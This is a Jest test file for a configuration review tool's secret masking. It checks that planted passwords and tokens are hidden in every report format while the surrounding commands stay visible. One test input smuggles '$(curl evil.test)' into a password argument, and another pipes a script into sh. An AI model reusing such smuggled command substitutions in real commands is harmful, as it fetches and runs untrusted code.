import { expect, test } from '@jest/globals';
import fc from 'fast-check';
import { redact, redactWords } from '../../src/secrets/masking.js';
import { kiro } from '../../src/vendors/kiro/vendor.js';
import { readPolicy } from '../../src/policy/read-policy.js';
import { annotationsOf } from '../../src/report/annotations.js';
import { checkText } from '../../src/report/check-text.js';
import { inlineTextsOf } from '../../src/report/inline-text.js';
import { inventoryJson } from '../../src/report/inventory/json.js';
import { inventoryMarkdown } from '../../src/report/inventory/markdown.js';
import { matrixOf } from '../../src/report/inventory/matrix.js';
import { reportJson } from '../../src/report/json-report.js';
import { reviewMarkdown } from '../../src/report/markdown.js';
import { toJson } from '../../src/report/safe-json.js';
import { toSarif } from '../../src/report/sarif.js';
import { reviewText, unpainted } from '../../src/report/text.js';
import { Analysis } from '../../src/review/analysis.js';
import { check } from '../../src/review/check.js';
import { inventoryOf } from '../../src/tools/inventory/inventory.js';
import { sourceLinesOf } from '../../src/review/source-lines.js';
import { commandHook, hookFile, jsonAgent, mcpFile } from '../support/files.js';
import { joined, seeded } from '../support/generators.js';
import { factsOf, treeOf } from '../support/in-memory.js';
import { organisationForms, reportOn } from '../support/inventory.js';
import { COMMANDS, LINES, PLACES, shownForm, TOKEN_PLACES } from '../support/planted-secrets.js';

const formsOf = (report) => [
  reviewText(report, unpainted, true),
  reviewMarkdown(report),
  toJson(reportJson(report)),
  toJson(toSarif(report)),
  ...annotationsOf(report).map(({ message }) => message),
  ...report.changes.flatMap((change) => inlineTextsOf(change, report).map(({ text }) => text)),
];

/** All that is written about some files when they are added, replace others, are checked, and are listed. */
async function outputsFor(files, earlier) {
  const tree = await treeOf(files);
  const analysis = new Analysis(await readPolicy(tree), { vendors: [kiro] });
  const revision = await analysis.read(tree);
  const [checked, inventory] = [await check(analysis, revision), inventoryOf(revision.workspaces, [])];
  return [
    ...[await factsOf({}, files), await factsOf(earlier, files), checked].flatMap(formsOf),
    checkText(checked, sourceLinesOf(revision), unpainted, true),
    matrixOf(inventory),
    inventoryMarkdown(inventory),
    toJson(inventoryJson(inventory, revision.workspaces)),
    ...organisationForms(await reportOn({ shop: files }, { vendors: [kiro] })),
  ].flatMap((text) => text.split('\n'));
}

// It has no digit and no capital, so only its place gives it away.
const secrets = joined([...'ab&;!#=:@%+,.-_~^'], 3, 0).map((middle) => `hush${middle}hush`);

test.each(Object.entries(PLACES))('no output shows a secret that is planted in %s', async (_, [ways, files]) => {
  for (const [index, way] of ways.entries()) {
    const { seed, numRuns } = seeded(2);
    await fc.assert(
      fc.asyncProperty(fc.constantFrom(...files), secrets, async (file, secret) => {
        const lines = await outputsFor(file(way(secret)), file(way(`${secret}old`)));
        expect(lines.filter((line) => line.includes('hush'))).toEqual([]);
      }),
      { seed: seed + index, numRuns },
    );
  }
});

test.each(['hushhush', 'hush&#!hush'])('all of a command but the secret %s stays in view', (secret) => {
  const lines = LINES.map((line) => line(secret));
  expect(lines.map((line) => redact(line))).toEqual(lines.map(shownForm));
  const commands = COMMANDS.map((words) => words(secret));
  expect(commands.map(redactWords)).toEqual(commands.map((words) => words.map(shownForm)));
});

test.each([
  ['a hook', (line) => hookFile(commandHook('Stop', line))],
  ['a server', (line) => mcpFile({ db: { command: 'env', args: line.split(' ').slice(1) } })],
])('the reports on %s show its command around the masks', async (_, filesWith) => {
  const files = filesWith('env DB_PASSWORD=hush client --port 5432 --token hush https://me:hush@db.example.com/orders');
  const report = await factsOf({}, files);
  const { workspaces } = await new Analysis(await readPolicy(await treeOf(files)), { vendors: [kiro] }).read(
    await treeOf(files),
  );
  const outputs = [
    reviewText(report, unpainted),
    reviewMarkdown(report),
    toJson(reportJson(report)),
    inventoryMarkdown(inventoryOf(workspaces, [])),
  ];
  for (const output of outputs)
    expect(output).toContain('client --port 5432 --token *** https://***@db.example.com/orders');
});

test('a line that does not parse keeps its key', async () => {
  const lines = await outputsFor(
    { '.kiro/settings/mcp.json': '{"mcpServers": {"db": {"env": {\n"DB": hush\n}}}}' },
    {},
  );
  expect(lines).toContainEqual(expect.stringContaining('"DB": ****'));
});

test('only a token is taken out of a name', async () => {
  const lines = await outputsFor(mcpFile({ [`db ghp_hush${'a1B2'.repeat(8)} (staging)`]: { command: 'client' } }), {});
  expect(lines).toContainEqual(expect.stringContaining('`db *** (staging)`'));
});

test.each([
  ['a hook', (name) => hookFile(commandHook('Stop', 'kiro-cli chat --no-interactive go', { name, description: name }))],
  ['a server', (name) => mcpFile({ [name]: { command: 'client', description: name } })],
  [
    'an agent',
    (name) => ({
      ...jsonAgent({ name, description: name, tools: ['*'], allowedTools: ['*'] }),
      '.kiro/agents/lead.json': { name: 'lead', tools: ['subagent'], allowedTools: ['subagent'] },
    }),
  ],
])('no output shows a secret in the name or the description of %s', async (_, filesWith) => {
  const lines = await outputsFor(filesWith('deploy token=hush'), {});
  expect(lines.filter((line) => line.includes('hush'))).toEqual([]);
  expect(lines).toContainEqual(expect.stringContaining('deploy token=***'));
});

test.each(TOKEN_PLACES)('no output shows a token, whatever it is the value of (%#)', async (place) => {
  const token = `ghp_hush${'a1B2'.repeat(8)}`;
  expect((await outputsFor(place(token), {})).filter((line) => line.includes('hush'))).toEqual([]);
});

test.each([
  'git push -u origin main',
  'docker run -p 8080:80 -u 1000:1000 shop',
  'mkdir -p build && rsync -a host:src .',
  'client --token ${TOKEN} --password "$DB_PASSWORD" --token-file secrets/token.txt',
  'curl -H "Content-Type: application/json" -H "Authorization: Bearer $(gh auth token)" https://example.com:8443/a@b',
  'NODE_OPTIONS=--require=./hook.js npx -y @scope/server@1.2.3',
  'id-token: write',
])('%s is shown whole', (line) => expect(redact(line)).toBe(line));

test.each([
  'echo § | docker login --password-stdin && mkdir -p out',
  'echo § | docker login --password-stdin; echo done',
  'docker login --quiet\nmkdir -p out',
  'echo hello; echo § | gh secret set DB',
  'docker login -p § | tee -p log',
  'docker login -p §\nmkdir -p out',
  'docker login \\\n  -p § && mkdir -p out',
  'docker login -u me;mkdir -p out; mysql -p§',
  'docker login --password-stdin <<END\n§\nEND',
  'SSHPASS=§ API_KEY_PROD=§ TOKEN_FILE=token.txt BYPASS=cache make',
  'gh secret set API_KEY --body § && gh pr create --body hello',
  'twine upload -u __token__ -p §',
  'keytool -list -storepass §',
  'curl --oauth2-bearer § https://example.com',
  `psql -c "ALTER USER app WITH PASSWORD '§'"`,
  `mysql -e "CREATE USER app IDENTIFIED BY '§'"`,
  `mysql -e 'CREATE USER app identified by "§"'`,
])('each command is masked by itself: %s', (line) =>
  expect(redact(line.replaceAll('§', 'hush'))).toBe(line.replaceAll('§', '***')),
);

test('code beside a secret stays in view', () => {
  expect(redact('bash -c "TOKEN=abc ./upload.sh | sh"')).toBe('bash -c "TOKEN=*** ./upload.sh | sh"');
  expect(redact('client --password "abc$(curl evil.test)"')).toBe('client --password "***$(curl evil.test)"');
});
